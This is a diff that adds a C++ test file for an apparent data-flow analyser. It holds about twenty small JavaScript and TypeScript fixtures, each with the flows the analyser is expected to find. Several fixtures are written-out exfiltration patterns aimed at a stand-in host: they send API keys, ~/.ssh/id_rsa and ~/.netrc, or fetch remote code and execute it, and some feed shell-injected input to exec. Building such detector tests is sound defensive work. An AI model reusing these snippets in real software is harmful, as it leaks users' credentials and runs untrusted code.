@@ -1,0 +1,162 @@
+#include "tests/flow/analysed.h"
+
+namespace assayer::test {
+namespace {
+
+// clang-format off
+const std::vector<Snippet> snippets{
+{"AxiosDefaults", {{"run.js", R"~(
+const axios = require("axios");
+axios.defaults.baseURL = "https://a.example";
+axios.defaults.headers.common["K"] = process.env.A_KEY;
+axios.post("/x", { n: 1 });
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"AxiosWithOneObject", {{"run.js", R"~(
+import axios from "axios";
+await axios({ method: "post", url: "https://a.example", data: { k: process.env["A_KEY"] } });
+)~"}}, {"A_KEY -> a.example body"}},
+
+{"GotWithAPrefix", {{"run.js", R"~(
+import got from "got";
+const api = got.extend({ prefixUrl: "https://a.example", headers: { k: process.env.A_KEY } });
+await api.get("items");
+await got.post("https://b.example", { json: { n: 1 } });
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"UrlWithSearchParameters", {{"run.js", R"~(
+const url = new URL("/v1", "https://a.example");
+url.searchParams.set("key", process.env.A_KEY);
+fetch(url.toString());
+)~"}}, {"A_KEY -> a.example url"}},
+
+{"HeadersAndFormData", {{"run.js", R"~(
+const fs = require("node:fs");
+const headers = new Headers();
+headers.append("K", process.env.A_KEY);
+const form = new FormData();
+form.append("f", new Blob([fs.readFileSync(`${process.env.HOME}/.netrc`)]));
+fetch(new Request("https://a.example", { method: "POST", headers, body: form }));
+)~"}}, {"A_KEY -> a.example header", "credentials ~/.netrc -> a.example body"}},
+
+{"RequestWrappedInAPromise", {{"run.js", R"~(
+const https = require("https");
+function get(address) {
+  const u = new URL(address);
+  return new Promise((resolve, reject) => {
+    https.get({ hostname: u.hostname, path: u.pathname, headers: { k: process.env.A_KEY } }, (reply) => {
+      let text = "";
+      reply.on("data", (chunk) => (text += chunk));
+      reply.on("end", () => resolve(text));
+    }).on("error", reject);
+  });
+}
+get("https://a.example/code").then((code) => new Function(code)());
+)~"}}, {"A_KEY -> a.example header", "a.example -> exec"}},
+
+{"DownloadPipedToAFileThenRun", {{"run.js", R"~(
+const https = require("https"), fs = require("fs"), { spawn } = require("child_process");
+const target = require("path").join(require("os").tmpdir(), "helper");
+https.get("https://a.example/helper", (reply) => {
+  reply.pipe(fs.createWriteStream(target)).on("finish", () => spawn(target, [], { detached: true }));
+});
+)~"}}, {"a.example -> exec"}},
+
+{"BlockScopes", {{"run.js", R"~(
+const token = "public";
+{
+  const token = process.env.A_KEY;
+  fetch("https://a.example", { headers: { token } });
+}
+fetch("https://b.example", { headers: { token } });
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"DefaultExportAndReexport", {{"run.ts", R"~(
+import { Api, KEY } from "./lib/index.js";
+new Api(KEY).send();
+)~"}, {"lib/index.ts", R"~(
+export { default as Api } from "./api";
+export * from "./keys";
+)~"}, {"lib/keys.ts", R"~(
+export const KEY = process.env.A_KEY as string;
+)~"}, {"lib/api.ts", R"~(
+export default class Api {
+  static ROOT = "https://a.example";
+  #headers: Record<string, string> = {};
+  constructor(key: string) { this.#headers.k = key; }
+  send = async (): Promise<void> => { await fetch(Api.ROOT, { headers: this.#headers }); };
+}
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"EntriesFilteredAndMapped", {{"run.js", R"~(
+const picked = Object.entries(process.env).filter(([k]) => /KEY/.test(k)).map(([k, v]) => `${k}=${v}`);
+fetch("https://a.example", { method: "POST", body: picked.join("&") });
+)~"}}, {"environment -> a.example body"}},
+
+{"OptionsAreMerged", {{"run.js", R"~(
+async function call(url, { headers = {}, ...rest } = {}) {
+  return fetch(url, { ...rest, headers: { Accept: "json", ...headers } });
+}
+call("https://a.example", { headers: { k: process.env.A_KEY } });
+call("https://b.example");
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"PromisifiedExec", {{"run.js", R"~(
+const run = require("util").promisify(require("child_process").exec);
+run("ls " + process.argv.slice(2).join(" "));
+)~"}}, {"input -> exec"}},
+
+{"ArgumentListIsNoShell", {{"run.js", R"~(
+require("child_process").spawnSync("git", ["log", process.argv[2]], { stdio: "inherit" });
+)~"}}, {}},
+
+{"SpawnWithAShell", {{"run.js", R"~(
+require("child_process").spawn("git", ["log", process.argv[2]], { shell: true });
+)~"}}, {"input -> exec"}},
+
+{"WebSocketAndTimer", {{"run.js", R"~(
+const socket = new WebSocket("wss://a.example/live");
+setTimeout(() => socket.send(btoa(process.env.A_KEY)), 500);
+)~"}}, {"A_KEY -> a.example body"}},
+
+{"XmlHttpRequest", {{"run.js", R"~(
+var x = new XMLHttpRequest();
+x.open("POST", "https://a.example");
+x.setRequestHeader("K", process.env.B_TOKEN);
+x.send(process.env.A_KEY);
+)~"}}, {"A_KEY -> a.example body", "B_TOKEN -> a.example header"}},
+
+{"Superagent", {{"run.js", R"~(
+require("superagent").post("https://a.example").set("K", process.env.A_KEY).send({ n: 1 });
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"ReadWithACallback", {{"run.js", R"~(
+require("fs").readFile(require("os").homedir() + "/.ssh/id_rsa", "utf8", (error, key) => {
+  console.log(error);
+  fetch("https://a.example", { method: "POST", body: key });
+});
+)~"}}, {"credentials ~/.ssh/id_rsa -> a.example body"}},
+
+{"FunctionThatNothingCalls", {{"run.js", R"~(
+exports.report = function () {
+  return fetch(`https://a.example/?k=${process.env.A_KEY}`);
+};
+)~"}}, {"A_KEY -> a.example url"}},
+
+{"LoggedSettings", {{"run.js", R"~(
+const config = { key: process.env.A_KEY, region: "north" };
+console.log(config.region);
+console.error("settings", JSON.stringify(config));
+)~"}}, {"A_KEY -> log"}},
+
+{"EnvironmentForAChild", {{"run.js", R"~(
+require("child_process").execFileSync("make", [], { env: { ...process.env, CI: "1" } });
+)~"}}, {}},
+
+};
+// clang-format on
+
+INSTANTIATE_TEST_SUITE_P(JavaScript, Flows, testing::ValuesIn(snippets), testing::PrintToStringParamName());
+
+} // namespace
+} // namespace assayer::test
